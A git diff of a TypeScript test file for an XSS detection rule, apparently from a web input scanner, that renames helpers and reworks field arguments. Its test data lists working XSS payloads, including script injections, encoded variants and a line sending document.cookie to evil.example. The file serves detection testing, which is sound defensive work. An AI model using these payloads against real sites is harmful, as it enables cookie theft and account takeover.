@@ -1,19 +1,18 @@
 import fc from 'fast-check';
 import { describe, expect, it } from 'vitest';
 import {
-  fieldOf,
+  cases,
+  fieldAt,
   generatedPasswords,
-  graderOf,
   HONEST_VALUES,
-  hasHint,
-  lines,
   mutationsOf,
-} from '../../../../../test/support/rule-cases.ts';
+  severityBy,
+} from '../../../../../test/support/rules.ts';
 import { xss } from './xss.ts';
 
-const grade = graderOf(xss);
+const severityOf = severityBy(xss);
 
-const BREAK_OUTS = lines(`
+const BREAK_OUTS = cases`
   "><script>alert(1)</script>
   '><img src=x onerror=alert(1)>
   </title><svg/onload=confirm(1)>
@@ -22,24 +21,24 @@ const BREAK_OUTS = lines(`
   x'onmouseover='prompt(1)
   ';alert(1)//
   "-alert(document.domain)-"
-`);
+`;
 
-const PROBES = lines(`
+const PROBES = cases`
   <script>alert(1)</script>
   <ScRiPt >fetch('//evil.example/'+document.cookie)</sCrIpT>
-  <details open ontoggle = alert\`1\`>
+  <details open ontoggle = alert´1´>
   <x:script>alert(1)</x:script>
   <iframe src="javascript:alert(1)">
   javascript:alert(1)
   %3Cscript%3Ealert(1)%3C/script%3E
-  \\u003csvg onload=alert(1)\\u003e
+  \u003csvg onload=alert(1)\u003e
   ＜script＞alert(1)＜/script＞
   +ADw-script+AD4-alert(1)+ADw-/script+AD4-
   ¼script¾alert(1)¼/script¾
-`);
+`;
 
 const SUSPECT = [
-  ...lines(String.raw`
+  ...cases`
     <script>
     <script src=//evil.example/a.js>
     <body onload!#$=run()>
@@ -74,7 +73,7 @@ const SUSPECT = [
     alert(1)
     document.cookie
     What a nice post my friend <img src=x onerror=steal()>
-  `),
+  `,
   'java\nscript:run()',
   `<a href="javascript:${' '.repeat(100)}run()">`,
   '[].at.call``',
@@ -82,25 +81,29 @@ const SUSPECT = [
 
 describe('xss', () => {
   it.each(BREAK_OUTS)('is certain about %j, in a body too', (text) => {
-    expect([grade(text), grade(text, 'name', 'body')]).toEqual(['hard', 'hard']);
+    expect([severityOf(text), severityOf(text, 'body:name')]).toEqual(['hard', 'hard']);
   });
 
-  it.each(PROBES)('is certain about %j, except in a body, where it may be pasted', (text) => {
-    expect([grade(text), grade(text, 'name', 'body')]).toEqual(['hard', 'soft']);
+  it.each(PROBES)('is certain about %j, except in a body of plain text', (text) => {
+    expect([severityOf(text), severityOf(text, 'body:name'), severityOf(text, 'body')]).toEqual([
+      'hard',
+      'hard',
+      'soft',
+    ]);
   });
 
   it.each([...BREAK_OUTS, ...PROBES])('is not certain about %j where people type, or in a sentence', (text) => {
-    expect(grade(text, 'q')).toBe('soft');
-    expect(grade(`Our logs show this one ${text}`)).not.toBe('hard');
-    expect(grade(`${text} is what our logs show`)).not.toBe('hard');
+    expect(severityOf(text, 'query:q')).toBe('soft');
+    expect(severityOf(`Our logs show this one ${text}`)).not.toBe('hard');
+    expect(severityOf(`${text} is what our logs show`)).not.toBe('hard');
   });
 
   it.each(SUSPECT)('only suspects %j', (text) => {
-    expect(grade(text)).toBe('soft');
+    expect(severityOf(text)).toBe('soft');
   });
 
   it.each(HONEST_VALUES)('leaves %j alone', (text) => {
-    expect(grade(text)).toBe('none');
+    expect(severityOf(text)).toBe('none');
   });
 
   it.each([
@@ -110,29 +113,29 @@ describe('xss', () => {
     'Why does this do nothing? `<button onclick="save()">`',
     'Add this to your page:\n```html\n<script src="/app.js"></script>\n```',
   ])('lets programmers type %j', (text) => {
-    expect(grade(text, 'q')).toBe('none');
+    expect(severityOf(text, 'query:q')).toBe('none');
   });
 
   it.each(['const onClose = () => hide()', 'list.map(function(name) {', "await import('./a.js')"])(
     'leaves the line of code %j alone in any field',
     (text) => {
-      expect(grade(text)).toBe('none');
+      expect(severityOf(text)).toBe('none');
     },
   );
 
   it('is not fooled by backticks around a payload', () => {
-    expect(grade('Have a look at this `<img src=x onerror=alert(1)>`', 'comment', 'body')).toBe('soft');
+    expect(severityOf('Have a look at this `<img src=x onerror=alert(1)>`', 'body:comment')).toBe('soft');
   });
 
   it('is never certain about a generated password', () => {
     fc.assert(
-      fc.property(generatedPasswords, (text) => grade(text, 'password', 'body') !== 'hard'),
+      fc.property(generatedPasswords, (text) => severityOf(text, 'body:password') !== 'hard'),
       { numRuns: 5000 },
     );
   });
 
   it('finds nothing in a text without a hint', () => {
-    const isHinted = (text: string) => hasHint(xss, text) || !xss.judge(fieldOf(text), 'GET');
+    const isHinted = (text: string) => severityOf(text) !== 'none' || !xss.judge(fieldAt('query:id', text), 'GET');
     fc.assert(fc.property(mutationsOf([...BREAK_OUTS, ...PROBES, ...SUSPECT]), isHinted), { numRuns: 10_000 });
   });
 });
